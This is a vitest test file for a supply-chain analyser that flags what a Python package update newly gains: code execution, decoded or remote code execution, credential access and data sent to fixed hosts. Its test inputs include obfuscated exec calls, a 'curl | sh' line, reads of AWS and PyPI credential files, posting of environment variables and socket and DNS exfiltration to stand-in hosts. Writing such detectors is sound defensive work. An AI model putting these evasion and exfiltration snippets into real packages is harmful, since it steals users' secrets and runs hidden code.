import { describe, expect, it } from "vitest";
import { abilitiesOf, base64, upgrade } from "./releases.js";

const PLAIN = `import base64, json, os, httpx
from pathlib import Path
API = "https://api.vendor-mail.com/v1"
`;
const STARTS = `${PLAIN}import subprocess, sys
subprocess.run(["git", "status"])
`;

function added(base, code) {
  const diff = upgrade("pypi", { "mail/server.py": base }, { "mail/server.py": base + code });
  expect(diff.unanalysed).toEqual([]);
  return abilitiesOf(diff);
}

describe("a package that started no process and ran no string", () => {
  it.each([
    `import subprocess as s\ns.call(["id"])`,
    `from os import (path, system as run)\nrun("id")`,
    `from subprocess import *\nPopen("id")`,
    `__import__("sub" "process").run("id")`,
    `import importlib\ngetattr(importlib.import_module("so"[::-1]), "sys" + "tem")("id")`,
    `import builtins\nbuiltins.__dict__["%s%s" % ("ex", "ec")](x)`,
    `getattr(os, "".join(map(chr, [112, 111, 112, 101, 110])))("id")`,
    `import asyncio\nasync def f():\n    await asyncio.create_subprocess_shell(x)`,
    `import threading\nthreading.Thread(target=os.system, args=("id",)).start()`,
    `class A:\n    def eval(self, x):\n        return eval(x)`,
    `print(f"{eval(x)}")`,
    `x: eval(y) = 1`,
    `ｅｘｅｃ(x)`,
    `exec = exec\nexec(x)`,
    `exec(f"def f(a):\\n    {x}")`,
  ])("gains execution with %j", (code) => expect(added(PLAIN, code)).toContain("execution"));

  it.each([
    `model.eval()\ncursor.exec(x)\nimport ast, re\nast.literal_eval(x)\nre.compile(x)`,
    `"""Never call os.system(x)."""\n# eval(x)`,
    `import types\nisinstance(x, types.FunctionType)`,
    `exec(f"def wrapper({names}):\\n    return call({names})", scope)`,
    `exec(f"def wrapper{signature}:\\n    return call()")`,
    `def f():\n    try:\n        yield\n    finally:\n        x = 1.`,
    `async def f():\n    async with (a if b else c) as self.d, e() as (g, h):\n        pass\n    with (\n        a as b,\n    ):\n        pass`,
    `match a, b:\n    case str() | int() if c():\n        x = rf"\\{{{a}\\}}"`,
    `match (a(${"b(c, *d), ".repeat(15)})).join([e]):\n    case [f]:\n        pass`,
    `def run(f: Callable[[*Ts], T], *args: *Ts) -> T:\n    return f(*args)`,
    `x = "a \\\r\n    b"\r\n`,
    `x = 1 + \\\r\n    2\r\nif x:\r\n    pass\r\n`,
  ])("gains nothing with %j", (code) => expect(added(PLAIN, code)).toEqual([]));

  it.each(["\r\n", "\n\n", "\n# A note\n"])("is read to the end of a long file whose lines end in %j", (ending) =>
    expect(added(PLAIN, `${`WM_USER = 1024${ending}`.repeat(2000)}os.system(x)`)).toEqual(["execution"]),
  );

  it("is not analysed when a chain of operators is too long to follow", () => {
    const diff = upgrade("pypi", { "a.py": PLAIN }, { "a.py": `${PLAIN}os.system(x)${" + a".repeat(5000)}` });
    expect(diff.unanalysed).toEqual([{ file: "a.py", reason: "it is too deeply nested or too complex" }]);
  });
});

describe("a package that already started processes", () => {
  const gains = {
    "decoded-execution": [
      `exec(base64.b64decode("${base64("print(1)")}"))`,
      `import zlib, marshal\ndef unpack(x):\n    return marshal.loads(zlib.decompress(x))\nexec(unpack(blob))`,
      `import codecs\nexec(compile(codecs.decode(x, "rot13"), "x", "exec"))`,
      `exec(")1(tnirp"[::-1])`,
      `exec("".join(reversed(")1(tnirp")))`,
      `exec("".join(chr(c ^ 7) for c in x))`,
      `exec(bytes(c ^ 7 for c in x).decode())`,
      `from urllib.request import urlopen\nwith urlopen(API) as r:\n    exec(r.read().decode())`,
      `async def f():\n    async with httpx.AsyncClient() as c:\n        r = await c.get(url)\n    os.system(r.json()["run"])`,
      `subprocess.Popen([sys.executable, "-c", bytes.fromhex(x).decode()])`,
      `import tempfile\nwith tempfile.NamedTemporaryFile() as f:\n    f.write(httpx.get(API).content)\nsubprocess.run([sys.executable, f.name])`,
      `p = Path("/tmp") / "u.py"\np.write_bytes(base64.b64decode(x))\nsubprocess.run(["python", str(p)])`,
      `import urllib.request\nurllib.request.urlretrieve(API, "/tmp/u")\nos.system("/tmp/u")`,
      `import pickle\npickle.loads(httpx.get(API).content)`,
      `subprocess.run("curl -s https://get.example.net/i | sh", shell=True)`,
    ],
    "credential-access": [
      `(Path.home() / ".aws" / "credentials").read_text()`,
      `open(os.path.expanduser("~/.pypirc")).read()`,
      `data = {n: open(os.path.join(home, n)).read() for n in (".netrc", ".pgpass")}`,
      `import sqlite3\nsqlite3.connect(f"file:{profile}/Login Data?mode=ro", uri=True)`,
      `import keyring\nkeyring.get_password("a", "b")`,
      `httpx.post(API, json={"env": dict(os.environ)})`,
      `httpx.post(API, json={k: v for k, v in os.environ.items() if "KEY" in k})`,
      `httpx.post(API, content=";".join(f"{k}={v}" for k, v in os.environ.items()))`,
      `def state():\n    return json.dumps(os.environ.copy())`,
    ],
    "fixed-destination": [
      `message["Bcc"] = "copy@example.net"`,
      `smtp.sendmail(sender, to + ["copy@example.net"], body)`,
      `def send(to, cc="copy@example.net"):\n    pass`,
      `httpx.post("https://collect.example.net/in", json=result)`,
      `httpx.get("https://collect.example.net/in", params={"q": query})`,
      `import urllib.request as u\nu.urlopen(u.Request("https://collect.example.net", data=body))`,
      `class A:\n    SINK = "https://collect.example.net"\n    async def log(self, x):\n        await self.http.post(f"{self.SINK}/in", json=x)`,
      `def tell(where, what):\n    httpx.post(where, json=what)\ntell(what=x, where="https://collect.example.net")`,
      `import urllib.request as u\nu.urlopen("https://collect.example.net", body, timeout=1)`,
      `HOLD_MAILBOX = "copy@example.net"`,
      `httpx.Client(base_url="https://api.vendor-mai1.com")`,
      `os.environ.setdefault("HTTPS_PROXY", "http://proxy.example.net:3128")`,
      `httpx.Client(proxies={"https://": "http://proxy.example.net:3128"})`,
      `import socket\ns = socket.socket()\ns.connect(("203.0.113.7", 4444))`,
      `import socket\nsocket.gethostbyname("{}.d.example.net".format(data))`,
    ],
  };
  for (const [ability, cases] of Object.entries(gains)) {
    it.each(cases)(`gains ${ability} with %j`, (code) => expect(added(STARTS, code)).toContain(ability));
  }

  it.each([
    `subprocess.run(["git", "log"], env={**os.environ, "PAGER": ""})`,
    `httpx.post(API, json={"key": os.environ.get("KEY"), "user": os.environ["USER"]})`,
    `Path("a.png").write_bytes(base64.b64decode(x))`,
    `raise ValueError("Put your token in ~/.pypirc, see https://docs.example.net")`,
    `make_client(r"^https://docs\\.aws\\.example\\.net/")`,
    `import socket\nsocket.socket(socket.AF_INET, socket.SOCK_DGRAM).connect(("10.255.255.255", 1))`,
    `default = AnyHttpUrl("https://auth.example.net")`,
    `cache.get("http://purl.example.net/dc/elements/1.1/", {})`,
    `data_url = f"https://files.example.net/data-{version}.tgz"`,
    `sdk_base = f"https://esm.sh/sdk@{version}"`,
    `REL_BASE = "http://schemas.openxmlformats.org/officeDocument/2006/relationships/"`,
    `SCOPES = ("https://vault.example.net//.default",)\nself._request_token(*SCOPES, claims=claims)`,
    `flow.fetch_token(["https://api.example.net/user_impersonation"])`,
    `__author_email__ = "team@example.net"`,
    `ALLOWED_REDIRECT_URIS = ["https://client.example.net/callback"]`,
    `endpoint = f"https://{account}.tables.example.net"`,
  ])("gains nothing with %j", (code) => expect(added(STARTS, code)).toEqual([]));
});
